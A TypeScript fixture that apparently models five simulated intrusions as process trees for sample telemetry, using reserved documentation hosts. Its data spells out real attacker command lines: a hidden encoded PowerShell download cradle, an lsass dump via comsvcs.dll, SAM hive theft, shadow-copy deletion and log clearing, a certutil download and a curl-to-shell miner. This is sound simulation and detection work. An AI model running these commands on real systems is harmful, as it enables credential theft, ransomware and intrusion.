// The sample's intrusions. Every name and address in them is reserved for documentation.
import type { DeviceRole } from '../../inventory/devices';
import {
  connects,
  encoded,
  office,
  opens,
  POWERSHELL,
  setsValue,
  system32,
  USER_FOLDER,
  writes,
  type Run,
} from './programs';

export interface Intrusion {
  role: DeviceRole;
  hoursAgo: number;
  parent: string;
  run: Run;
}

const CMD = system32('cmd');
const IMPLANT = `${USER_FOLDER}\\appdata\\roaming\\syncsvc.exe`;
const beacon = connects('203.0.113.66', 443, 'cdn.invoices.example');

const discovery: Run[] = [
  { path: system32('whoami'), args: '/all' },
  { path: system32('nltest'), args: '/domain_trusts /all_trusts' },
  { path: system32('net'), args: 'group "Domain Admins" /domain' },
];

const download = "IEX (New-Object Net.WebClient).DownloadString('https://cdn.invoices.example/a')";

const phishing: Run = {
  path: office('winword'),
  args: `/n "${USER_FOLDER}\\appdata\\local\\temp\\invoice-4471.docm"`,
  children: [
    {
      path: POWERSHELL,
      args: `-nop -w hidden -enc ${encoded(download)}`,
      activity: [beacon, writes(IMPLANT)],
      children: [
        {
          path: IMPLANT,
          keepsRunning: true,
          activity: [
            beacon,
            setsValue('hkcu\\software\\microsoft\\windows\\currentversion\\run\\syncsvc'),
          ],
          children: [{ path: CMD, children: discovery }],
        },
      ],
    },
  ],
};

const credentialTheft: Run = {
  path: CMD,
  children: [
    {
      path: system32('rundll32'),
      args: 'c:\\windows\\system32\\comsvcs.dll, MiniDump 712 c:\\windows\\temp\\l.dmp full',
      leavesFiles: true,
      activity: [opens(system32('lsass')), writes('c:\\windows\\temp\\l.dmp')],
    },
    {
      path: system32('reg'),
      args: 'save hklm\\sam c:\\windows\\temp\\s.hiv',
      leavesFiles: true,
      activity: [writes('c:\\windows\\temp\\s.hiv')],
    },
    {
      path: system32('wbem\\wmic'),
      args: '/node:app-003 process call create "c:\\windows\\temp\\upd.exe"',
      activity: [connects('10.20.0.5', 135)],
    },
  ],
};

const ransomware: Run = {
  path: 'c:\\windows\\temp\\upd.exe',
  asSystem: true,
  keepsRunning: true,
  activity: [
    beacon,
    writes('d:\\shares\\finance\\forecast.xlsx.locked'),
    writes('d:\\shares\\how-to-restore.txt'),
  ],
  children: [
    { path: system32('vssadmin'), args: 'delete shadows /all /quiet', asSystem: true },
    { path: system32('bcdedit'), args: '/set {default} recoveryenabled no', asSystem: true },
    { path: system32('wevtutil'), args: 'cl security', asSystem: true },
  ],
};

const webShell: Run = {
  path: CMD,
  args: '/c whoami & certutil -urlcache -f http://203.0.113.90/t.txt c:\\windows\\temp\\t.exe',
  asSystem: true,
  children: [
    { path: system32('whoami'), asSystem: true },
    {
      path: system32('certutil'),
      args: '-urlcache -f http://203.0.113.90/t.txt c:\\windows\\temp\\t.exe',
      asSystem: true,
      leavesFiles: true,
      activity: [connects('203.0.113.90', 80), writes('c:\\windows\\temp\\t.exe')],
    },
  ],
};

const miner: Run = {
  path: '/bin/sh',
  args: '-c "curl -s http://203.0.113.120/k.sh | sh"',
  children: [
    {
      path: '/usr/bin/curl',
      args: '-s http://203.0.113.120/k.sh',
      activity: [connects('203.0.113.120', 80), writes('/tmp/.x/kworkerd')],
    },
    {
      path: '/tmp/.x/kworkerd',
      args: '-o stratum+tcp://pool.coins.example:3333',
      keepsRunning: true,
      activity: [connects('203.0.113.121', 3333, 'pool.coins.example')],
    },
  ],
};

export const INTRUSIONS: Intrusion[] = [
  { role: 'office', hoursAgo: 30, parent: office('outlook'), run: phishing },
  { role: 'administrator', hoursAgo: 9, parent: system32('wbem\\wmiprvse'), run: credentialTheft },
  { role: 'server', hoursAgo: 1, parent: system32('wbem\\wmiprvse'), run: ransomware },
  { role: 'server', hoursAgo: 120, parent: system32('inetsrv\\w3wp'), run: webShell },
  { role: 'linux', hoursAgo: 52, parent: '/usr/sbin/nginx', run: miner },
];
